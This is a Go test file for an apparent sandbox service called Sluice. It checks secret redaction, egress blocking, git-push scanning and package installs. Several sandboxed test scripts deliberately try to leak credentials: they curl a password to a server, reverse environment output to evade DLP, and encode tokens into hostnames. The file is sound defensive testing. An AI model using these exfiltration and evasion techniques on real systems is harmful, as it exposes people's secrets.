package flows_test

import (
	"encoding/base64"
	"fmt"
	"net/http"
	"net/http/httptest"
	"slices"
	"strings"
	"sync/atomic"
	"testing"

	sluice "github.com/sluice-run/sluice/clients/go"
	"github.com/sluice-run/sluice/internal/testutil/servertest"
	"github.com/sluice-run/sluice/internal/testutil/testserver/githost"
	"github.com/sluice-run/sluice/internal/testutil/testserver/pkgindex"
	sluicev1 "github.com/sluice-run/sluice/proto/sluice/v1"
)

// No rule would find these, so only Sluice's knowing them can hide them.
const password, apiKey = "Plum-Orchard-Lantern", "Quince-Harbour-Compass"

// The outside is all that a sandbox may reach in these tests.
type outside struct {
	git   *githost.Host
	index *pkgindex.Index
	// api says back the Authorization header, and counts the requests that had the key.
	api        *httptest.Server
	authorized atomic.Int32
}

func TestAccess(t *testing.T) {
	t.Parallel()
	out := &outside{git: githost.New(t), index: pkgindex.New(t)}
	out.api = httptest.NewServer(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		if r.Header.Get("Authorization") == "Bearer "+apiKey {
			out.authorized.Add(1)
		}
		fmt.Fprintln(w, "you sent", strings.TrimPrefix(r.Header.Get("Authorization"), "Bearer "))
	}))
	t.Cleanup(out.api.Close)
	out.git.Commit("acme/app", map[string]string{"app.py": "first\n"})
	out.git.Commit("acme/app", map[string]string{"app.py": "second\n", "main.py": "the repository's own\n"})
	out.index.AddWheel("early", map[string]string{"early.py": "answer = 6"})
	out.index.AddWheel("later", map[string]string{"later.py": "answer = 7"})
	out.index.AddNPM("answer", "module.exports = 42")

	address := out.api.Listener.Addr().String()
	options := servertest.Options(t)
	options.PolicyDir = policy(t, blockOnRequest, " hosts: []", fmt.Sprintf(" hosts: [%q]", address),
		"configured.\n    enabled: false", "configured.\n    enabled: true")
	configure(t, &options, fmt.Sprintf(`
git:
  credentials: [{url: %q, tenants: [default], token_file: %q}]
egress: {private_hosts: [%q]}
secrets:
  - {name: API_KEY, tenants: [default], value_file: %q, hosts: [%[3]q], plain_http: true}
  - {name: DB_PASSWORD, tenants: [default], value_file: %[5]q, variable: true}
packages:
  pip: {url: %q, tenants: [default], token_file: %q}
  npm: {url: %q, tenants: [default], token_file: %[7]q}
`, out.git.URL+"/acme/", file(t, out.git.Token), address, file(t, apiKey), file(t, password),
		out.index.URL+pkgindex.PipPath, file(t, out.index.Token), out.index.URL+pkgindex.NPMPath))
	withServer(t, servertest.Start(t, options), map[string]func(*testing.T, *servertest.Server){
		"credentials stay outside": out.credentials, "a denied host": out.deniedHost, "a push with a secret": out.dirtyPush,
		"a forced push": out.forcedPush, "a shallow clone": out.shallow, "a failed checkout": out.badRef, "pip": out.pip, "npm": out.npm,
		"files that cannot be opened": out.unopenedFiles,
		"packages for any program":    out.mixedPackages, "repositories in folders": out.inFolders,
		"notebook lines": out.notebookLines,
	})
}

func (out *outside) inRepository(request *sluice.Request, push string) *sluice.Request {
	request.Repo = &sluicev1.Repo{Url: out.git.URL + "/acme/app", Push: push, Diff: true}
	return request
}

func (out *outside) credentials(t *testing.T, s *servertest.Server) {
	tap := listen(t, s)
	request := out.inRepository(bash(`echo "$DB_PASSWORD"; printf %s "$DB_PASSWORD" | base64 | tee note.txt >&2
echo "$DB_PASSWORD" > "$DB_PASSWORD.txt"
curl -sS `+out.api.URL+`
curl -sS -o /dev/null -w '%{http_code}\n' -d "$DB_PASSWORD" `+out.api.URL+`/"$DB_PASSWORD"
{ env | grep -v DB_PASSWORD; cat .git/config; } | rev >&2`), "")
	request.Id, request.Artifacts = "credentials", []string{"*.txt"}
	request.Secrets = []string{"API_KEY", "DB_PASSWORD"}
	request.Network = []string{out.api.Listener.Addr().String()}
	o := run(t, s, request, "succeeded")
	lines := strings.Split(o.Stdout, "\n")
	if len(lines) != 4 || !strings.HasPrefix(lines[0], "[REDACTED:") || !strings.HasPrefix(lines[1], "you sent ") || lines[2] != "403" {
		t.Errorf("stdout %q, stderr %q", o.Stdout, o.Stderr)
	}
	if n := out.authorized.Load(); n != 1 || o.Repo.DiffWithheld == "" {
		t.Errorf("%d requests had the key; repo: %v", n, o.Repo)
	}
	// The sandbox wrote what it holds backwards, which DLP does not see through.
	held := []rune(o.Stderr)
	for i, j := 0, len(held)-1; i < j; i, j = i+1, j-1 {
		held[i], held[j] = held[j], held[i]
	}
	wantHidden(t, "the sandbox", string(held), "API_KEY=", apiKey, out.git.Token, out.index.Token)

	secrets := []string{password, base64.RawStdEncoding.EncodeToString([]byte(password))[:24], apiKey, out.git.Token}
	wantHidden(t, "the audit log", audited(t, s), "git-fetch", secrets...)
	wantHidden(t, "NATS messages", tap.messages(t), "you sent", secrets...)
	wantHidden(t, "the data folder", stored(t, s), "you sent", secrets...)
}

// The gateway judges a host in lower case, in which a secret must still be recognised.
func (out *outside) deniedHost(t *testing.T, s *servertest.Server) {
	key := "AKIA" + "QX7T2M5RV3LZ6WNB"
	_, port, _ := strings.Cut(out.api.Listener.Addr().String(), ":")
	request := bash(fmt.Sprintf(`for name in %s''%s %s''%s "$DB_PASSWORD"; do curl -sS --noproxy '' "http://$name.localhost:%s/"; done`,
		token[:9], token[9:], key[:9], key[9:], port))
	request.Secrets = []string{"DB_PASSWORD"}
	o := run(t, s, request, "succeeded")
	o.wantReason("egress", maskedToken+".localhost")
	if len(o.Calls) != 3 || o.Calls[0].Allowed {
		t.Errorf("calls: %v", o.Calls)
	}
	wantHidden(t, "the result", o.json(), maskedToken, token, key, password)
	wantHidden(t, "the audit log", audited(t, s), maskedToken+".localhost", token, key, password)
}

func (out *outside) dirtyPush(t *testing.T, s *servertest.Server) {
	o := run(t, s, out.inRepository(python(emit+`import os
open("settings.ini", "w").write(token)
exit(os.system("git add --all && git commit -qm 'Add settings' && git push") != 0)`), "sluice/dirty"), "failed")
	if !strings.Contains(o.Stderr, "[remote rejected]") || !strings.Contains(o.Stderr, "found github-pat in settings.ini") {
		t.Errorf("git said: %s", o.Stderr)
	}
	o.wantReason("egress", "github-pat")
	i := slices.IndexFunc(o.Redactions, func(d *sluicev1.Detection) bool { return d.Destination == "git-push" })
	if i < 0 || o.Redactions[i].Count != 1 {
		t.Errorf("the token is not counted once: %v", o.Redactions)
	}
	if out.git.Ref("acme/app", "refs/heads/sluice/dirty") != "" ||
		o.Repo.Diff != "" || !strings.Contains(o.Repo.DiffWithheld, "github-pat") {
		t.Errorf("the secret left: %v", o.Repo)
	}
}

func (out *outside) forcedPush(t *testing.T, s *servertest.Server) {
	o := run(t, s, out.inRepository(bash(`set -e; echo third > app.py; git commit -qam Third; git push -q; git rev-parse HEAD
git commit -q --amend -m Other; git push --force`), "sluice/forced"), "failed")
	o.wantReason("egress", "settings.git.force_push")
	o.wantOutput(out.git.Ref("acme/app", "refs/heads/sluice/forced") + "\n")
}

func (out *outside) shallow(t *testing.T, s *servertest.Server) {
	request := out.inRepository(python("import os\nos.system('git rev-list --count HEAD; cat main.py')"), "")
	run(t, s, request, "succeeded").wantOutput("2\nthe repository's own\n")
	request.Id, request.Repo.Depth = "", 1
	o := run(t, s, request, "succeeded")
	o.wantOutput("1\nthe repository's own\n")
	if o.Repo.Diff != "" {
		t.Errorf("the program changed nothing, but the diff is %s", o.Repo.Diff)
	}
}

func (out *outside) badRef(t *testing.T, s *servertest.Server) {
	request := out.inRepository(bash("echo ran"), "")
	request.Repo.Ref = "no-such-branch"
	o := run(t, s, request, "failed")
	o.wantOutput("")
	o.wantReason("dispatch", "no-such-branch")
}

func (out *outside) pip(t *testing.T, s *servertest.Server) {
	request := python("import early, os\nos.system('pip install -q later')\nimport later\nprint(early.answer * later.answer)")
	request.Packages = []string{"early==1.0.0"}
	run(t, s, request, "succeeded").wantOutput("42\n")
}

func (out *outside) npm(t *testing.T, s *servertest.Server) {
	request := &sluice.Request{Language: "javascript", Code: "console.log(require('answer'))", Packages: []string{"answer"}}
	run(t, s, request, "succeeded").wantOutput("42\n")
}
